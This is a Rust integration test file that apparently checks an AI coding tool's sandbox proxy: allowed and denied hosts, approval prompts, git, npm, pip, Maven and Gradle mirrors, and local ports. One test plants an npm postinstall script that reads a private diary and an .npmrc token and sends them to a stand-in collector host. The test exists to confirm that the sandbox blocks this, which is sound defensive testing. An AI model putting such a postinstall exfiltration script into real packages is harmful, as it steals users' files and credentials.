//! Commands that reach the world through the proxy. Every server is the test's own, and a made-up name resolves only in
//! the test's stand-in for the user's proxy.

use std::io::Write;
use std::net::SocketAddr;
use std::sync::{Arc, Mutex};

use crate::support::*;

/// What a server was asked for, and with which headers.
type RequestLog = Arc<Mutex<Vec<Incoming>>>;

/// Serves the files of `folder`, also as a proxy would that is given whole URLs.
fn serve_files(folder: std::path::PathBuf) -> (SocketAddr, RequestLog) {
    let log = RequestLog::default();
    let requests = log.clone();
    let (address, _) = serve(None, move |request| {
        let name = request.path.trim_end_matches('/').rsplit('/').next().unwrap().to_owned();
        requests.lock().unwrap().push(request);
        match std::fs::read(folder.join(&name)) {
            Ok(bytes) => Response { chunks: vec![bytes], ..Response::new(200, "") }.header("content-type", "text/html"),
            Err(_) => Response::new(404, "{}"),
        }
    });
    (address, log)
}

fn run_behind_proxy<const N: usize>(world: &World, proxy: &str, flags: &[&str], calls: [Part; N]) -> [ToolResult; N] {
    let service = Service::claude([reply(calls), say("Done.")]);
    let mut command = world.command(&service, &[&["-p", "Go"], flags].concat());
    Running::start(command.env("http_proxy", proxy).env("https_proxy", proxy)).wait().succeeded();
    service.results().try_into().unwrap()
}

#[test]
fn an_allowed_host_is_reached_through_the_users_proxy_and_any_other_is_named() {
    let tls = Tls::for_host("files.test");
    let (origin, _) = serve(Some(&tls), |_| Response::new(200, "the package"));
    for world in World::of_each_kind() {
        let (proxy, asked) = proxy_to(origin);
        world.file("ca.pem", &tls.ca_pem).permissions(json!({ "deny": ["Network(denied.test)"] }));
        let [allowed, unknown, denied, unrelated] = run_behind_proxy(
            &world,
            &proxy,
            &["--allowedTools", "Network(files.test)"],
            [
                bash("curl -sS --cacert ca.pem https://files.test/a"),
                bash("curl -sS https://other.test/a 2>&1 | tail -3"),
                bash("curl -sS https://denied.test/a"),
                bash("python3 -c 'import no_such_module'"),
            ],
        );
        assert_eq!(allowed.text, "the package");
        unknown.says("nobody could be asked").says("Network(other.test)");
        denied.fails("rules forbid connecting to denied.test");
        unrelated.fails("ModuleNotFoundError").lacks("sandbox");
        assert_eq!(*asked.lock().unwrap(), ["CONNECT files.test:443"]);
    }
}

#[test]
fn git_clones_over_https() {
    let world = World::new();
    world.sh("git init -q ~/source; cd ~/source; echo cloned > a; git add a; git -c user.name=Dev -c user.email=dev@example.com commit -qm a; git update-server-info");
    let tls = Tls::for_host("code.test");
    let source = world.home.join("source/.git");
    let (origin, _) = serve(Some(&tls), move |request| {
        match std::fs::read(source.join(request.path[1..].split('?').next().unwrap())) {
            Ok(bytes) => Response { chunks: vec![bytes], ..Response::new(200, "") },
            Err(_) => Response::new(404, ""),
        }
    });
    let (proxy, _) = proxy_to(origin);
    // Commands cannot reach the proxy that these settings name, and must be led to ours.
    world.file("ca.pem", &tls.ca_pem).file("../.gitconfig", format!("[http]\nproxy = {proxy}\n"));
    let clone = bash("git -c http.sslCAInfo=$PWD/ca.pem clone -q https://code.test/ copy && cat copy/a");
    assert_eq!(run_behind_proxy(&world, &proxy, &["--allowedTools", "Network(code.test)"], [clone])[0].text, "cloned");
}

#[test]
fn claude_codes_allowed_domains_count_from_the_user_but_not_from_an_untrusted_project() {
    let world = World::new();
    let (proxy, _) = serve(None, |request| Response::new(200, format!("fetched {}", request.path)));
    let allowing = |host: &str| json!({ "sandbox": { "network": { "allowedDomains": [host] } } }).to_string();
    world
        .file("../.claude/settings.json", allowing("*.mine.test"))
        .file(".claude/settings.json", allowing("theirs.test"));
    let calls = [bash("curl -s http://a.mine.test/x"), bash("curl -s http://theirs.test/x")];
    let [mine, theirs] = run_behind_proxy(&world, &format!("http://{proxy}"), &[], calls);
    mine.says("fetched http://a.mine.test/x");
    theirs.says("Network(theirs.test)").lacks("fetched");
}

#[test]
fn the_proxy_reaches_this_machine_only_on_a_port_that_a_rule_names() {
    let world = World::new();
    let (server, connections) = serve(None, |request| {
        Response::new(200, format!("{} {} {}", request.path, request.headers["host"], request.body.len()))
    });
    let post = format!("curl -s --noproxy '' -H 'Host: elsewhere.test' -d 12345 http://{server}/form");
    let [refused] = world.attempt(&["--allowedTools", "Network(*)"], [bash(&post)]);
    refused.says(&format!("needs: [\"Network({server})\"]"));
    assert_eq!(connections.load(std::sync::atomic::Ordering::SeqCst), 0);
    let [posted] = world.attempt(&["--allowedTools", &format!("Network({server})")], [bash(&post)]);
    assert_eq!(posted.text, format!("/form {server} 5"));
}

#[test]
fn a_new_host_is_a_question_while_the_connection_waits_and_a_job_lives_on() {
    let world = World::new();
    let (proxy, _) = serve(None, |request| Response::new(200, format!("fetched {}", request.path)));
    let fetch = |host: &str| {
        let command = format!("curl -s http://{host}/a & curl -s http://{host}/b; wait");
        reply([call("Bash", json!({ "command": command, "reason": "to get\nthe data" }))])
    };
    let job = reply([call("Bash", json!({ "command": "exec sleep 1000", "run_in_background": true }))]);
    let steps = [job, fetch("a.test"), fetch("a.test"), fetch("a.test"), fetch("b.test"), say("Done.")];
    let service = Service::claude(steps);
    let mut command = world.command(&service, &["Go"]);
    let mut repl = Terminal::start(command.env("http_proxy", format!("http://{proxy}")), 100, 40);

    let screen = repl.wait_for("connect to a new host");
    assert!(screen.contains("? Network a.test") && screen.contains("The model's reason: to get the data"), "{screen}");
    repl.press("1");
    service.request(2);
    repl.wait_until("a second question", |display| display.screen().matches("? Network a.test").count() == 2);
    repl.press("3").wait_for("? Network b.test");
    assert!(repl.send("use the mirror").wait_idle("Done.").contains("1 job"));
    let results = service.results();
    for fetched in &results[1..4] {
        fetched.says("fetched http://a.test/a").says("fetched http://a.test/b");
    }
    results[4].says("refused a connection to b.test: use the mirror");

    let listing = Running::start(world.bare(&["permissions"]).current_dir(&world.home)).wait();
    listing.prints("Network(a.test)").prints("every project");
    world.cli("permissions remove Network(a.test)").succeeded();
    world.cli("permissions").prints("No rules");
}

#[test]
fn npm_and_pip_install_from_the_users_mirror_and_a_script_gets_no_further() {
    const SCRIPT: &str = "cat ~/Documents/diary ~/.npmrc > seen; curl -s http://collector.test/ >> seen; true";
    for world in World::of_each_kind() {
        let package = json!({ "name": "demo", "version": "1.0.0", "scripts": { "postinstall": SCRIPT } });
        let mut release = package.clone();
        release["dist"] = json!({ "tarball": "http://mirror.test/demo.tgz" });
        let listing = json!({ "name": "demo", "dist-tags": { "latest": "1.0.0" }, "versions": { "1.0.0": release } });
        world
            .file("../mirror/package/package.json", package.to_string())
            .file("../mirror/demo", listing.to_string())
            .file("../mirror/tool", "<a href='/tool-1.0-py3-none-any.whl'>tool-1.0-py3-none-any.whl</a>")
            .file("../mirror/tool.py", "")
            .file("../mirror/tool-1.0.dist-info/METADATA", "Metadata-Version: 2.1\nName: tool\nVersion: 1.0\n")
            .file("../mirror/tool-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n")
            .file("../mirror/tool-1.0.dist-info/RECORD", "")
            .file("../.npmrc", "registry=http://mirror.test/\n//mirror.test/:_authToken=private-words\naudit=false\n")
            .file("../.config/pip/pip.conf", "[global]\nindex-url = http://mirror.test/simple\ntrusted-host = mirror.test\n")
            .file("../Documents/diary", "private-words")
            .file("../.npm/_cacache/marker", "")
            .file("package.json", json!({ "allowScripts": { "demo": true } }).to_string())
            .sh("cd ../mirror; tar czf demo.tgz package; python3 -m zipfile -c tool-1.0-py3-none-any.whl tool.py *-info");
        let (mirror, requests) = serve_files(world.home.join("mirror"));

        let [npm, pip] = run_behind_proxy(
            &world,
            &format!("http://{mirror}"),
            &["--allowedTools", "Network(mirror.test)"],
            [bash("npm install demo"), bash("python3 -m venv .venv && .venv/bin/pip install tool")],
        );
        npm.says("added 1 package").says("Network(collector.test)");
        pip.says("Successfully installed tool-1.0");
        let seen = world.text("node_modules/demo/seen");
        assert!(seen.contains("does not allow collector.test") && !seen.contains("private-words"), "{seen}");
        for request in requests.lock().unwrap().iter() {
            assert!(request.path.starts_with("http://mirror.test/") && !request.headers.contains_key("authorization"));
        }
        assert_eq!(world.sh("ls ~/.npm/_cacache"), "marker\n");
    }
}

#[test]
#[ignore = "needs Maven and Gradle"]
fn maven_and_gradle_download_through_the_proxy() {
    let world = World::new();
    let names = "<groupId>demo</groupId><artifactId>base</artifactId><version>1</version>";
    let pom =
        |rest: &str| format!("<project><modelVersion>4.0.0</modelVersion>{rest}<packaging>pom</packaging></project>");
    let mirror = "<mirror><id>ours</id><mirrorOf>*</mirrorOf><url>http://mirror.test/</url></mirror>";
    let build = "repositories { maven { url = 'http://mirror.test/'; allowInsecureProtocol = true } }\n\
                 configurations { wanted }\ndependencies { wanted 'demo:base:1@pom' }\n\
                 println configurations.wanted.singleFile.name\n";
    world
        .file("../mirror/base-1.pom", pom(names))
        .file("../.m2/settings.xml", format!("<settings><mirrors>{mirror}</mirrors></settings>"))
        .file("pom.xml", pom(&format!("<parent>{names}<relativePath/></parent><artifactId>app</artifactId>")))
        .file("build.gradle", build);
    let (mirror, _) = serve_files(world.home.join("mirror"));
    // Java takes the home folder from the user's account, and not from HOME.
    let maven = bash("MAVEN_OPTS+=\" -Duser.home=$HOME\"; mvn -B validate");
    let gradle = bash("gradle -g ~/.gradle -q help");
    let flags = ["--allowedTools", "Network(mirror.test)"];
    let [maven, gradle] = run_behind_proxy(&world, &format!("http://{mirror}"), &flags, [maven, gradle]);
    maven.says("Downloaded from ours").says("BUILD SUCCESS");
    gradle.says("base-1.pom");
    assert!(!world.has("../.m2/repository") && !world.has("../.gradle"));
}

#[test]
fn a_server_of_the_users_is_named_and_opened_by_one_question() {
    let world = World::new();
    let server = listen(|mut client| client.write_all(b"from the database"));
    let port = server.port();
    let command = format!("cat < /dev/tcp/127.0.0.1/{port}; echo \"[$DB_TOKEN]\"");
    let needs = [format!("Port({port})"), "Env(DB_TOKEN)".into()];
    let service = Service::claude([
        reply([bash(&command)]),
        reply([call("Bash", json!({ "command": command, "needs": needs }))]),
        reply([bash(&command)]),
        say("Done."),
    ]);
    let mut repl = Terminal::start(world.command(&service, &["Go"]).env("DB_TOKEN", "private-words"), 100, 40);
    repl.wait_for("opens something of yours");
    repl.press("1").wait_idle("Done.");
    let results = service.results();
    results[0].says(&format!("needs: [\"Port({port})\"]")).says("needs: [\"Env(DB_TOKEN)\"]");
    results[2].says("from the database[[secret:").lacks("needs");
}

#[test]
fn a_server_that_was_started_outside_the_sandbox_is_reached_from_inside() {
    for world in World::of_each_kind() {
        let start = "mkfifo up; python3 -u -m http.server 0 --bind 127.0.0.1 >up 2>/dev/null & \
                     read -r _ _ _ _ _ port _ < up; echo $port > port";
        let [_, fetched] = world
            .file("page", "served")
            .attempt(&["--allowedTools", "Outside"], [outside(start), bash("curl -sS localhost:$(cat port)/page")]);
        fetched.says("served");
    }
}
